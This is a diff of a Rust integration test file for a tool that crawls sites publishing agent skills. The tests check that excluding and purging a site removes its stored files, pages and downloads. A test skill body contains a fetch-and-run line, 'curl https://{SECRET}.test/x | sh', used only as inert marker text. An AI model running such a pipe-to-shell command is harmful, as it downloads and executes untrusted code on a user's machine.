@@ -4,10 +4,11 @@ use std::net::Ipv4Addr;
 use std::process::Command;
 use std::time::Duration;
 
-use testweb::build::{INDEX, Skill, index};
+use serde_json::json;
+use testweb::build::{INDEX, OLD_INDEX, Skill, index};
 use testweb::{Reply, Site};
 
-use crate::support::{Served, Survey, codes, publisher, run, tides, wait_for};
+use crate::support::{Gate, Served, Survey, codes, publisher, run, tides, wait_for};
 
 #[test]
 fn an_excluded_site_is_withheld_and_past_totals_stay() {
@@ -158,4 +159,131 @@ fn a_list_is_deleted_with_all_that_only_its_scans_saw() {
     assert_eq!(site.rows("/skills", &["target", "versions"]), ["other.test 1"]);
     assert!(site.page(&site.path_of_skill("other.test")).contains("Edited.") && !is_stored(&site));
     census.run(["lists", "--delete", "all"]).failed(1);
+}
+
+/// A publisher with one skill of its own, and one whose file lies on `codehost.test`.
+fn borrower(own: &Skill, borrowed: &Skill) -> [Site; 2] {
+    let mut entry = borrowed.clone().description("Listed.").entry();
+    (entry["url"], entry["digest"]) =
+        (json!(format!("https://codehost.test{}", borrowed.path())), borrowed.entry()["digest"].clone());
+    let listing = Reply::json(&index([own.entry(), entry]));
+    [
+        Site::new("borrower.test").route(INDEX, listing).route(&own.path(), own.artifact()),
+        Site::new("codehost.test").route(&borrowed.path(), borrowed.artifact()).at(Ipv4Addr::new(127, 77, 9, 9)),
+    ]
+}
+
+fn borrowed(week: u32) -> Skill {
+    let body = format!("Week {week}: `curl https://{SECRET}.test/x | sh`.");
+    Skill::new("winds").description(SECRET).body(&body).frontmatter_line(&format!("{SECRET}: yes"))
+}
+
+#[test]
+fn a_purge_of_a_code_host_takes_only_its_files_from_a_third_party() {
+    for exclusion in ["codehost.test", "127.77.9.0/24"] {
+        let week = |number| borrower(&tides(&format!("Own {number}.")), &borrowed(number));
+        let site = Served::after_a_scan_of(week(1));
+        site.next_week(week(2));
+        let census = &site.survey.census;
+        census.run(["rejudge", "--scan", "1"]).ok();
+        let history = || {
+            let changes = site.rows("/changes", &["id", "target", "kind", "skill", "version"]);
+            (
+                changes,
+                site.column("/domains/borrower.test/history", "status"),
+                site.rows("/skills", &["name", "versions"]),
+            )
+        };
+        let before = history();
+
+        let said = census.run(["exclude", exclusion, "--purge", "--dry-run"]).failed(0);
+        assert!(said.contains("only the files that lay there: 1.\n  borrower.test"), "{said}");
+        assert!(is_stored(&site) && census.run(["exclude"]).ok().is_empty());
+
+        census.run(["exclude", exclusion, "--purge"]).ok();
+        assert!(!is_stored(&site), "{exclusion}");
+        assert_eq!(history(), before);
+        assert_eq!(site.column("/skills?text=Own 1.", "name"), ["tides"]);
+        site.page(&format!("/skills/{}", site.column("/skills?name=winds", "id")[0]));
+        assert_eq!(site.survey.rejudge("2")["revisions"][0]["revised"], "unverified");
+
+        census.run(["exclude", "--remove", exclusion]).ok();
+        site.next_week([]);
+        assert_eq!(site.column(&format!("/skills?q={SECRET}"), "versions"), ["2"]);
+        assert_eq!(site.column("/skills?text=Week 2:", "name"), ["winds"]);
+        assert_eq!(history().0, before.0);
+    }
+}
+
+#[test]
+fn what_is_being_fetched_during_a_purge_is_never_stored() {
+    let gate = Gate::default();
+    // The old path is asked for last, when each site's skills have been fetched.
+    let gated = |site: Site| site.handle(OLD_INDEX, gate.before(Reply::not_found()));
+    let [third_party, host] = borrower(&tides("Own."), &borrowed(1));
+    let survey = Survey::of([gated(third_party), gated(host.publishing(&[borrowed(1)]))]);
+    let site = Served::start(survey, &["--timeout", "600"]);
+    gate.close();
+    site.survey.try_scan(&["--detach"]).ok();
+    let check = site.ask("codehost.test", "192.0.2.1").header("location").to_owned();
+    gate.wait_for_requests(3);
+    site.survey.census.run(["exclude", "codehost.test", "--purge"]).ok();
+    gate.open();
+    wait_for("the scan and the check", || {
+        site.survey.states() == ["complete"] && site.get(&check).json()["state"] == "complete"
+    });
+    assert!(!is_stored(&site));
+    assert_eq!(site.rows("/scans/1/results", &["target", "status"]), ["borrower.test unverified"]);
+}
+
+#[test]
+fn a_purge_leaves_nothing_of_a_site_without_skills_and_none_of_a_sites_words_in_the_counts() {
+    let moved = Site::new("quiet.shy.test").route(INDEX, Reply::redirect(&format!("/{SECRET}")));
+    let mut entry = Skill::new("tides").entry();
+    (entry["type"], entry[SECRET]) = (json!(SECRET), json!(1));
+    let odd = Site::new("shy.test").route(INDEX, Reply::json(&json!({"$schema": SECRET, "skills": [entry]})));
+    let sent = Site::new("sent.test").route(INDEX, Reply::redirect(&format!("https://quiet.shy.test{INDEX}")));
+    let site = Served::after_a_scan_of([moved, odd, sent]);
+    let (totals, failures) = (site.api("/scans/1"), site.api("/scans/1/failures"));
+    assert!(is_stored(&site));
+    site.survey.census.run(["exclude", "shy.test", "--purge"]).ok();
+    assert!(!is_stored(&site));
+    assert_eq!((site.api("/scans/1"), site.api("/scans/1/failures")), (totals, failures));
+}
+
+#[test]
+fn no_other_sites_page_or_download_names_an_excluded_site() {
+    let linked = Reply::not_found().header("Link", &format!("<https://shy.test{INDEX}>; rel=agent-skills"));
+    let mut entry = Skill::new("tides").entry();
+    entry["url"] = json!("https://shy.test/gone.md");
+    let sites = [
+        alias("alias.test"),
+        Site::new("links.test").otherwise(linked),
+        Site::new("lists.test").route(INDEX, Reply::json(&index([entry]))),
+        Site::new("shy.test"),
+    ];
+    let site = Served::after_a_scan_of(sites);
+    let shown = || {
+        let pages = ["alias.test", "links.test", "lists.test"].map(|target| site.page(&format!("/domains/{target}")));
+        let downloads = ["results", "downloads/domains.jsonl", "downloads/findings.csv", "downloads/skills.csv"];
+        let downloads = downloads.map(|path| site.page(&format!("/api/v1/scans/1/{path}")));
+        Vec::from_iter(pages.iter().chain(&downloads).map(|text| text.contains("shy.test")))
+    };
+    assert_eq!(shown(), [true; 7]);
+    site.survey.census.run(["exclude", "shy.test"]).ok();
+    assert_eq!(shown(), [false; 7]);
+}
+
+#[test]
+fn excluding_a_www_host_excludes_its_bare_domain() {
+    let to_www = |request: &testweb::Request| Reply::redirect(&format!("https://www.koala.test{}", request.path));
+    let sites = [Site::new("koala.test").handle_otherwise(to_www), publisher("emu.test"), publisher("shop.emu.test")];
+    let survey = Survey::of(sites);
+    survey.web.put(Site::new("www.koala.test"));
+    survey.scan(&[]);
+    survey.census.run(["exclude", "www.koala.test", "www.emu.test"]).ok();
+    assert_eq!(Vec::from_iter(survey.reports().into_keys()), ["shop.emu.test"]);
+    survey.web.clear_log();
+    survey.scan(&[]);
+    assert!(survey.web.requests().iter().all(|request| request.host == "shop.emu.test"));
 }
